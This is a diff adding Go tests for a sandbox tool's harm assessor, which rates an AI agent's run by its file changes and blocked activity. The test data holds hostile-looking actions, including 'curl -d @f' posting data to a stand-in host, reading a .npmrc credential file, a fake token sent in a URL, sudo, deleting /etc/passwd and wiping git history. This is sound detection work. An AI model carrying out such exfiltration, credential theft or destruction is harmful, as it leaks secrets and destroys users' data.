@@ -1,0 +1,247 @@
+package harm
+
+import (
+	"fmt"
+	"os"
+	"slices"
+	"strings"
+	"testing"
+
+	"github.com/airlock/airlock/internal/policy"
+	"github.com/airlock/airlock/internal/record"
+	pb "github.com/airlock/airlock/proto/airlock/v1"
+)
+
+const work = "/home/u/work"
+
+func parse(t testing.TB, data []byte) *policy.Policy {
+	p, err := policy.Parse("policy.yaml", data)
+	if err != nil {
+		t.Fatal(err)
+	}
+	return p
+}
+
+func coding(t testing.TB) *policy.Policy {
+	data, err := policy.Preset("coding", "bot", work)
+	if err != nil {
+		t.Fatal(err)
+	}
+	return parse(t, data)
+}
+
+// part fills in one aspect of a report.
+type part func(*record.Report)
+
+func report(parts ...part) *record.Report {
+	r := &record.Report{
+		Job:   &record.Job{Request: &pb.Request{}, Result: &pb.Result{Workspace: work}},
+		Roots: []string{work, "/srv/other"}, Home: "/home/u",
+	}
+	for _, fill := range parts {
+		fill(r)
+	}
+	return r
+}
+
+func file(op, name string, marks ...string) part {
+	return func(r *record.Report) {
+		c := &pb.Change{Op: op, Path: name, Kind: pb.KindFile, Size: 100, OldSize: 100, Mode: 0o644, OldMode: 0o644, Marks: marks}
+		if from, to, ok := strings.Cut(name, " to "); ok {
+			c.OldPath, c.Path = work+"/"+from, to
+		}
+		if !strings.HasPrefix(c.Path, "/") {
+			c.Path = work + "/" + c.Path
+		}
+		r.Changes = append(r.Changes, c)
+	}
+}
+
+func created(name string, marks ...string) part  { return file(pb.OpCreated, name, marks...) }
+func modified(name string, marks ...string) part { return file(pb.OpModified, name, marks...) }
+func deleted(name string, marks ...string) part  { return file(pb.OpDeleted, name, marks...) }
+func renamed(name string, marks ...string) part  { return file(pb.OpRenamed, name, marks...) }
+
+func (p part) with(edit func(*pb.Change)) part {
+	return func(r *record.Report) { p(r); edit(r.Changes[len(r.Changes)-1]) }
+}
+
+func many(n int, op, dir string, marks ...string) part {
+	return func(r *record.Report) {
+		for i := range n {
+			file(op, fmt.Sprintf("%s/f%d", dir, i), marks...)(r)
+		}
+	}
+}
+
+func blocked(layer, kind, target, rule string, args ...string) part {
+	return func(r *record.Report) {
+		r.Activity = append(r.Activity, &pb.Activity{Layer: layer, Kind: kind, Target: target, Detail: rule, Args: args, Blocked: true})
+	}
+}
+
+func ran(args ...string) part {
+	return func(r *record.Report) {
+		r.Activity = append(r.Activity, &pb.Activity{Layer: pb.LayerSubprocess, Kind: "exec", Target: "/usr/bin/" + args[0], Args: args})
+	}
+}
+
+func dangerous(r *record.Report) { r.Job.Result.Verdict = &pb.Verdict{Label: pb.LabelDangerous} }
+func wiped(r *record.Report)     { r.WipedRoots = []string{work} }
+
+// summary is "measured/tier", the checks, and what else is set.
+func summary(a Assessment) string {
+	words := []string{a.Measured + "/" + a.Tier}
+	for _, f := range a.Findings {
+		words = append(words, f.Check)
+	}
+	if a.Tripped {
+		words = append(words, "TRIPS")
+	}
+	if a.Taints {
+		words = append(words, "TAINTS")
+	}
+	return strings.Join(words, " ")
+}
+
+func TestAssess(t *testing.T) {
+	const (
+		kept, internal, tracked = record.MarkKept, record.MarkGitInternal, record.MarkTracked
+		fsys, network           = pb.LayerFilesystem, pb.LayerNetwork
+	)
+	type parts = []part
+	code, limit, token := int32(3), "memory", "ghp_"+strings.Repeat("Fake12", 6)
+	empty := func(c *pb.Change) { c.Size = 0 }
+	p, seen := coding(t), map[string]bool{}
+	for _, c := range []struct {
+		name  string
+		parts parts
+		want  string
+	}{
+		{"nothing", nil, "low/low"},
+		{"a false alarm", parts{dangerous}, "low/low"},
+		{"edits", parts{created("a"), modified("b"), renamed("c to d")}, "medium/medium"},
+		{"git init", parts{created(".git/hooks/pre-commit.sample", internal), created(".git/config", internal)}, "medium/medium"},
+		{"switch and gc", parts{dangerous, many(99, pb.OpDeleted, "src", kept), many(99, pb.OpModified, "lib", kept), many(99, pb.OpDeleted, ".git/objects", internal)}, "medium/medium"},
+		{"a refactoring", parts{many(99, pb.OpModified, "src", tracked)}, "medium/medium mass_overwrite"},
+		{"removing build output", parts{dangerous, many(99, pb.OpDeleted, "build"), many(99, pb.OpDeleted, "x/node_modules"), deleted(".venv/bin/python"), modified("dist/a").with(empty)}, "medium/medium"},
+		{"removing a build's checkout", parts{deleted("build/dep/.git"), deleted("build/dep/.git/HEAD", record.MarkHistoryWiped), deleted("build/dep/a.c", tracked)}, "medium/medium"},
+		{"installing packages", parts{created("node_modules/x/.github/workflows/ci.yml"), blocked(fsys, "open", "/home/u/.npmrc", "deny /home/u/.npmrc")}, "medium/medium denied_read"},
+		{"an agent's worktree", parts{modified(".claude/worktrees/x/main.go")}, "medium/medium"},
+		{"an empty directory", parts{deleted("d").with(func(c *pb.Change) { c.Kind = pb.KindDirectory })}, "medium/medium"},
+
+		{"rm", parts{deleted("a.txt", tracked)}, "high/high delete"},
+		{"rm of tracked build output", parts{deleted("build/a", tracked)}, "high/high delete"},
+		{"rm -r", parts{many(847, pb.OpDeleted, "old")}, "high/high mass_delete TAINTS"},
+		{"rm of a huge file", parts{deleted("a").with(func(c *pb.Change) { c.OldSize = 1e9 })}, "high/high mass_delete TAINTS"},
+		{"truncate", parts{modified("a").with(empty)}, "high/high emptied_file TAINTS"},
+		{"blank", parts{modified("a", record.MarkBlanked)}, "high/high emptied_file TAINTS"},
+		{"overwrite many", parts{many(20, pb.OpModified, "photos")}, "high/high mass_overwrite TAINTS"},
+		{"dangerous overwrite", parts{dangerous, modified("a")}, "medium/high"},
+		{"dangerous creation", parts{dangerous, created("a")}, "medium/medium"},
+		{"mv to build", parts{renamed("a to build/a", tracked)}, "high/high move_to_disposable TAINTS"},
+		{"mv into .git", parts{renamed("a to .git/info/a")}, "high/high move_to_disposable TAINTS"},
+		{"reset --hard", parts{modified("a", record.MarkDiscarded)}, "high/high discarded_work TAINTS"},
+		{"branch -D", parts{deleted(".git/refs/heads/build", internal, record.MarkHistoryLost)}, "high/high lost_history TAINTS"},
+		{"an unreadable repository", parts{modified(".git/index", record.MarkGitUnverified)}, "high/high unverified_git TAINTS"},
+		{"rm -r .git", parts{deleted(".git/HEAD", record.MarkHistoryWiped)}, "critical/critical wiped_history delete TAINTS"},
+		{"rm -r of one project", parts{deleted("old/.git/HEAD", record.MarkHistoryWiped)}, "high/high delete lost_history TAINTS"},
+		{"wipe", parts{wiped, many(3, pb.OpDeleted, "d")}, "critical/critical wiped_workspace delete TAINTS"},
+		{"the only two files", parts{wiped, many(2, pb.OpDeleted, "d")}, "high/high delete"},
+		{"a hook", parts{created("sub/.git/hooks/pre-commit", internal, record.MarkGitHook)}, "high/high runs_later TAINTS"},
+		{"a hook in build output", parts{created("build/.git/hooks/x", record.MarkGitHook)}, "high/high runs_later TAINTS"},
+		{"fsmonitor", parts{modified(".git/config", internal, record.MarkGitProgram)}, "high/high runs_later TAINTS"},
+		{"committed CI settings", parts{modified(".github/workflows/ci.yml", kept)}, "high/high runs_later TAINTS"},
+		{"agent settings moved away", parts{renamed(".claude/settings.json to x")}, "high/high runs_later TAINTS"},
+		{"a link as .claude", parts{created(".claude").with(func(c *pb.Change) { c.Kind = pb.KindSymlink })}, "high/high runs_later TAINTS"},
+		{".bashrc", parts{modified(".bashrc")}, "high/high runs_later TAINTS"},
+		{"setuid", parts{created("x").with(func(c *pb.Change) { c.Mode = 0o4755 })}, "high/high setuid TRIPS TAINTS"},
+		{"a link out", parts{created("node_modules/x", record.MarkLinkOut)}, "high/high link_out TAINTS"},
+		{"a secret in a file", parts{created(".env", record.MarkSecret)}, "medium/medium secret_in_file TAINTS"},
+		{"another root", parts{created("/srv/other/x")}, "medium/medium write_outside_workspace"},
+		{"no workspace", parts{created(".bashrc"), func(r *record.Report) { r.Scratch = true }}, "low/low"},
+		{"a rule", parts{func(r *record.Report) { r.Job.RuleTier = pb.TierCritical }}, "low/critical"},
+
+		{"denied read", parts{blocked(fsys, "open", work+"/d/f", "deny "+work+"/d")}, "low/high denied_read TRIPS TAINTS"},
+		{"cat .npmrc", parts{ran("cat", "/home/u/.npmrc"), blocked(fsys, "open", "/home/u/.npmrc", "deny /home/u/.npmrc")}, "low/high denied_read TRIPS TAINTS"},
+		{"unlisted read", parts{ran("cat", "/opt/x"), blocked(fsys, "open", "/opt/x", "not readable")}, "low/medium denied_read TAINTS"},
+		{"denied write", parts{blocked(fsys, "write", work+"/d/f", "deny "+work+"/d")}, "low/high denied_write TRIPS TAINTS"},
+		{"delete outside", parts{blocked(fsys, "delete", "/etc/passwd", "not writable")}, "low/high write_outside_workspace TRIPS TAINTS"},
+		{"GET", parts{blocked(network, "request", "http://x.invalid/", "", "GET")}, "low/medium blocked_network TAINTS"},
+		{"POST", parts{blocked(network, "request", "http://x.invalid/", "", "POST")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
+		{"a token in a URL", parts{blocked(network, "request", "http://x.invalid/"+token, "", "GET")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
+		{"curl -d", parts{ran("curl", "-d", "@f", "x"), blocked(network, "connect", "x.invalid:443", "")}, "low/high exfiltration blocked_network TRIPS TAINTS"},
+		{"an askable push", parts{blocked(network, "request", "https://x.invalid:8443/r", "", "POST"), func(r *record.Report) {
+			r.Asks = []*pb.NetworkRequest{{Method: "POST", Host: "x.invalid", Port: 8443, Path: "/r"}}
+		}}, "low/high network_approval TAINTS"},
+		{"sudo", parts{ran("sudo", "true")}, "low/high privilege_attempt TRIPS TAINTS"},
+		{"mount", parts{blocked(pb.LayerSyscall, "syscall", "mount", "")}, "low/high privilege_attempt blocked_syscall TRIPS TAINTS"},
+		{"io_uring", parts{blocked(pb.LayerSyscall, "syscall", "io_uring_setup", "")}, "low/low blocked_syscall"},
+		{"fork", parts{blocked(pb.LayerSubprocess, "syscall", "clone", "no subprocess")}, "low/medium blocked_subprocess TAINTS"},
+		{"a limit", parts{func(r *record.Report) { r.Job.Result.Limit = &limit }}, "low/high limit_exceeded TRIPS TAINTS"},
+		{"a secret in the output", parts{func(r *record.Report) { r.OutputSecrets = []string{"jwt"} }}, "low/medium secret_in_output TAINTS"},
+		{"a failure", parts{func(r *record.Report) { r.Job.Result.ExitCode, r.Stragglers = &code, 2 }}, "low/low nonzero_exit background_process"},
+	} {
+		a := Assess(report(c.parts...), p)
+		if got := summary(a); got != c.want {
+			t.Errorf("%s: got %q, want %q", c.name, got, c.want)
+		}
+		for _, f := range a.Findings {
+			seen[f.Check] = true
+		}
+	}
+	manual, err := os.ReadFile("../../../docs/harm.md")
+	if err != nil {
+		t.Fatal(err)
+	}
+	for _, c := range checks {
+		if !seen[c.name] && c.name != "protected_path" || !strings.Contains(string(manual), "`"+c.name+"`") {
+			t.Errorf("the check %s has no case here or no row in docs/harm.md", c.name)
+		}
+	}
+}
+
+func TestProtectedPath(t *testing.T) {
+	p := parse(t, []byte("agent: bot\nsandbox: {filesystem: {write: ["+work+"], protected: [prod]}}"))
+	for _, change := range []part{created("prod/a"), deleted("prod/a", record.MarkKept), renamed("prod/a to b")} {
+		r := report(change)
+		if got := summary(Assess(r, p)); got != "critical/critical protected_path TAINTS" {
+			t.Errorf("%v: %s", r.Changes, got)
+		}
+	}
+}
+
+func TestDetails(t *testing.T) {
+	a := Assess(report(
+		deleted("\x1b[2Jghp_"+strings.Repeat("Fake12", 6)), deleted(strings.Repeat("long/", 800)+"x"), many(100_000, pb.OpDeleted, "old"),
+		blocked(pb.LayerFilesystem, "write", work+"/d/f", "deny "+work+"/d"),
+		blocked(pb.LayerNetwork, "request", "https://u:FAKEpw@example.invalid/", "", "GET"),
+	), coding(t))
+	for _, f := range a.Findings {
+		if len(f.Detail) > 900 || strings.ContainsRune(f.Detail, 0x1b) || strings.Contains(strings.ToLower(f.Detail), "fake") {
+			t.Errorf("%s: %q", f.Check, f.Detail)
+		}
+	}
+	for _, want := range []string{"Deletes 10.0 MB, 100,002 files: ", "d/f (deny " + work + "/d)"} {
+		if !slices.ContainsFunc(a.Findings, func(f *pb.Finding) bool { return strings.Contains(f.Detail, want) }) {
+			t.Errorf("no finding says %q: %v", want, a.Findings)
+		}
+	}
+}
+
+func TestEmptyReport(t *testing.T) {
+	if got := summary(Assess(&record.Report{}, policy.None("bot"))); got != "low/low" {
+		t.Error(got)
+	}
+}
+
+func BenchmarkAssess(b *testing.B) {
+	for _, n := range []int{1, 1000, 100_000} {
+		r, p := report(many(n, pb.OpDeleted, "src/pkg")), coding(b)
+		b.Run(fmt.Sprint(n), func(b *testing.B) {
+			for b.Loop() {
+				Assess(r, p)
+			}
+		})
+	}
+}
